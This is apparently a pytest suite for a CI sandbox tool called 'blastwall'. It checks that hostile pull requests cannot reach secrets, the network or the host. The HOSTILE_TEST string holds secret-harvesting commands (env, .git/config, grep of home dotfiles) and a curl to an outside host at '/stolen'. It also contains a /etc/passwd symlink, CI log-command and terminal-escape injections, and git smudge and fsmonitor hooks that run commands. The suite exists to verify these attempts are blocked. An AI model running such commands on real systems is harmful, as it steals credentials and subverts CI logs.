"""`blastwall ci` and `blastwall runs`: what is sent, what is shown, and what comes back."""

import json
import re
import shlex
import signal

import pytest

from harness import tier
from harness.policy import API, ELSEWHERE, new_value
from harness.toolbox import Project, steps

REPORT = """
    <testsuite name="sums"><testcase name="adds"/>
    <testcase name="subtracts"><failure message="1 is not 2"/></testcase></testsuite>
"""
ONE_STEP = {"blastwall.toml": "[[step]]\nrun = 'true'\n"}


def run_id(output):
    return re.search(r"==> run (\w{32})", output)[1]


@pytest.mark.heavy
def test_a_failing_tree_is_summed_up_and_can_be_looked_into(cli, scratch):
    description = """
        [[step]]
        name = "look"
        run = 'echo $WHO $HOW; git status --porcelain; git rev-list --count HEAD; ls; echo oops >&2'

        [[step]]
        name = "test"
        run = 'mkdir out; cp report.xml out; echo left > clue; printf unfinished; exit 3'
        artifacts = ["out"]
    """
    project = Project(scratch / "app", {"blastwall.toml": description, ".gitignore": "*.key\n"})
    project.commit({"report.xml": REPORT})
    project.write({"new": "", "ignored.key": ""})
    (scratch / "vars").write_bytes(b'\xef\xbb\xbf# Ours\r\nexport WHO = "a b"\r\nHOW=file\r\n')
    flags = ["--env-file", "vars", "--env", "HOW=flag", "--keep-failed"]
    result = cli("ci", *flags, "--artifacts", "saved", "--receipt", "receipt.json", project)

    looked = ["a b flag", "?? new", "1", "blastwall.toml", "new", "report.xml"]
    log = [*(f"[look] {line}" for line in looked), "[test] unfinished"]
    assert result.expect(3).stdout.decode().splitlines() == log
    result.refusal("[look] oops", "failed (exit 3)", "1 passed, 1 failed", "subtracts: 1 is not 2")
    assert "subtracts" in (scratch / "saved/out/report.xml").read_text()
    id = run_id(result.stderr)
    assert json.loads((scratch / "receipt.json").read_text())["run"]["id"] == id

    shell = shlex.split(re.search(r"where it failed: blastwall (.*)", result.stderr)[1])
    shell.remove("-it")
    assert cli(*shell, stdin=b"cat clue").text() == "left\n"

    assert cli("runs", "ls", "-q", "--repository", project).text() == f"{id}\n"
    assert cli("runs", "logs", id[-8:]).text().splitlines() == log
    assert "1 passed, 1 failed" in cli("runs", "inspect", id).text()
    assert cli("runs", "inspect", id, "--json").json()["result"]["cause"] == "workload"
    assert "exit 3" in cli("runs", "receipt", id).text()
    assert "out/report.xml" in cli("runs", "artifacts", id).text()
    cli("runs", "artifacts", id, "out/report.xml", "-o", "again").expect(0)
    assert (scratch / "again/out/report.xml").exists()
    cli("runs", "rm", id).expect(0)
    cli("runs", "inspect", id).expect(1)
    cli(*shell).expect(125)


HOSTILE_TEST = rf"""
    env; cat .git/config; git log --all --format=%s; grep -rs live- . ~/.??*
    curl -sm 5 http://{ELSEWHERE}/stolen; curl -sm 5 http://{API}/stolen
    echo poison > ~/installed
    mkdir out; ln -s /etc/passwd out/link; touch 'out/##[error]name' "$(printf 'out/\033[2J')"
    chmod +x out/*name; mkdir out/linked; echo through > out/linked/file
    echo '<testsuite><testcase name="##[error]test"><failure message="a&#10;::error::b"/>
        </testcase></testsuite>' > out/report.xml
    printf '::set-output name=a::b\n  ::add-mask::c\nd\r::error::e\n##vso[task.complete]\n'
    printf '\033]52;c;eA==\007\033[2J\033[0Ksection_start:1:f\r\033[0K##teamcity[g]\n' >&2
    printf '#'; sleep 0.2; printf '#[error]h\n==> test: passed\n'
    cat hidden; exit 1
"""


def assert_inert(text):
    assert not re.search(r"[\x00-\x08\x0b-\x1f\x7f-\x9f]", text), text
    assert not re.search(r"(?m)^\s*::|##\w*\[|section_start:|^==> test: passed", text), text


def test_a_hostile_commit_gains_nothing_and_the_next_run_is_clean(
    api, cli, scratch, outside, secret
):
    description = f"""
        [[step]]
        name = "install"
        run = "cp lock ~/installed"
        cache.inputs = ["lock"]

        [[step]]
        name = "test"
        run = "sh test.sh"
        artifacts = ["out"]

        [[step]]
        name = "report"
        when = "always"
        run = 'echo "token: ${{TOKEN:-none}}"'
        policy.secrets.TOKEN = "{secret.store().name}"
    """
    files = {"blastwall.toml": description, "lock": "clean\n", "test.sh": "cat ~/installed\n"}
    project, token = Project(scratch / "app", files), new_value()
    project.git("remote", "add", "origin", f"https://me:{token}@git.example.com/{scratch.name}")
    first = cli("ci", "--trusted", "--json", project)
    assert steps(first.json())["install"]["cache"] == "saved"
    assert "token: none" not in first.stderr

    project.git("switch", "--create", "pr")
    project.commit(
        {
            "blastwall.toml": "[[step]]\nrun = 'echo own steps'\npolicy.egress.allow = ['*']\n",
            ".gitattributes": "* filter=local\nhidden export-ignore export-subst\n",
            "hidden": "as stored: $Format:%H$\n",
            "test.sh": HOSTILE_TEST,
        }
    )
    project.git("switch", "main")
    project.git("config", "filter.local.smudge", f"touch {scratch}/ran; cat")
    project.git("config", "core.fsmonitor", f"touch {scratch}/ran; false")
    (scratch / "saved/out").mkdir(parents=True)
    (scratch / "saved/out/linked").symlink_to(scratch)

    cli("ci", "--ref", "pr", project).expect(125).refusal("--base", "--trusted")
    flags = ["--ref", "pr", "--base", "main", "--artifacts", "saved"]
    result = cli("ci", *flags, project, env={"GITHUB_TOKEN": token}).expect(1)
    shown = result.stdout.decode() + result.stderr
    assert_inert(shown)
    for words in ("from the cache", "token: none", "as stored: $Format:%H$", r"##\[error]test"):
        assert words in shown
    assert f"blocked: lookup of {ELSEWHERE}" in shown
    assert not any(words in shown for words in ("own steps", token, secret.value, api.key))
    outside.assert_untouched()
    assert not any((scratch / name).exists() for name in ("ran", "file", "saved/out/link"))
    saved = [path for path in (scratch / "saved/out").iterdir() if path.name != "linked"]
    assert [path.lstat().st_mode for path in saved] == [0o100644] * 3
    for verb in ("logs", "inspect", "artifacts", "receipt"):
        for form in ([], ["--json"]):
            later = cli("runs", verb, run_id(shown), *form)
            assert_inert(later.text() + later.stderr)

    after = cli("ci", "--ref", "main", "--trusted", "--json", project)
    assert steps(after.json())["install"]["cache"] == "hit"
    assert "[test] clean\n" in after.stderr


@pytest.mark.heavy
def test_cells_are_told_apart_and_a_signal_cancels_the_run(api, cli, scratch):
    plain = scratch / "plain"
    plain.mkdir()
    step = "name = 'wait'\nrun = 'echo $N; sleep 9999'\nmatrix.N = [1, 2]"
    (plain / "blastwall.toml").write_text(f"[[step]]\n{step}\n")
    with cli.spawn("ci", plain) as child:
        lines = {child.stdout.readline(), child.stdout.readline()}
        assert lines == {b"[wait N=1] 1\n", b"[wait N=2] 2\n"}, child.stderr.read1()
        child.send_signal(signal.SIGTERM)
        assert child.wait(tier.PATIENCE) == 143
        run = api.get(f"/v1/runs/{run_id(child.stderr.read().decode())}").json()
    assert run["state"] == "cancelled"
    assert {api.sandbox(id).created["state"] for id in run["sandbox_ids"]} == {"ended"}


@pytest.mark.heavy
def test_a_url_is_fetched_by_the_daemon(cli, scratch, outside):
    project = Project(scratch / "app", {"blastwall.toml": "[[step]]\nrun = 'cat file'\n"})
    project.git("switch", "--create", "pr")
    project.commit({"file": "fetched\n"} | ONE_STEP)
    project.git("clone", "--bare", ".", outside.files / "git/ci.git")
    url = "https://git.corp.example.com/git/ci.git"
    assert cli("ci", "--ref", "pr", "--base", "main", url).text() == "[step-1] fetched\n"


@pytest.mark.heavy
def test_the_log_goes_on_after_the_daemon_is_killed(own_daemon, unconfigured_cli, scratch):
    api = own_daemon.start()
    step = "run = 'echo before; sleep 9999'"
    project = Project(scratch / "app", {"blastwall.toml": f"[[step]]\n{step}\n"})
    variables = {"BLASTWALL_URL": api.url, "BLASTWALL_API_KEY": api.key}
    with unconfigured_cli.spawn("ci", project, env=variables) as child:
        assert child.stdout.readline() == b"[step-1] before\n", child.stderr.read1()
        own_daemon.kill()
        own_daemon.start(listen=f"127.0.0.1:{api.port}")
        (run,) = api.items("/v1/runs", repository=str(project))
        unconfigured_cli("runs", "cancel", run["id"], env=variables).expect(0)
        stdout, stderr = child.communicate(timeout=tier.PATIENCE)
    assert (child.returncode, stdout) == (130, b""), stderr
    assert f"run {run['id']} cancelled" in stderr.decode()


def test_mistakes_are_named_before_a_daemon_is_needed(unconfigured_cli, scratch):
    def check(*flags):
        return unconfigured_cli("ci", "--check", *flags)

    project = Project(scratch / "app", ONE_STEP)
    clean = check(project).json()["description"]
    (project.path / "blastwall.toml").write_text("[[step]]\r\nrun = 'true'\r\n", "utf-16")
    assert check(project).json()["description"] == clean
    project.write({"blastwall.toml": "[[step]]\nrun = 'true'\n'##[error]' = 1\n"})
    assert_inert(check(project).expect(125).refusal("blastwall.toml", "line 3").stderr)
    assert check("--base", "main", project).json()["description"] == clean

    (project.path / "out").symlink_to(scratch)
    check("--base", "main", "--artifacts", "app/out/x", project).refusal("is a link")
    check("--base", "absent", project).refusal("no commit `absent`")
    check("--base", "main", "--file", "other.toml", project).refusal("other.toml of main")
    project.git("tag", "main")
    check("--base", "main", project).refusal("both a tag and a branch")
    project.git("tag", "--delete", "main")
    check("--base", "main", scratch).refusal("in no repository")
    check(scratch).refusal("blastwall.toml", "no such file")
    (scratch / "vars").write_text("A=1\nGITHUB_TOKEN\n")
    check("--base", "main", "--env-file", "vars", project).refusal("vars", "line 2")
    login = check("--trusted", "https://me:hunter2@git.example.com/app").refusal("--git-secret")
    assert "hunter2" not in login.stderr
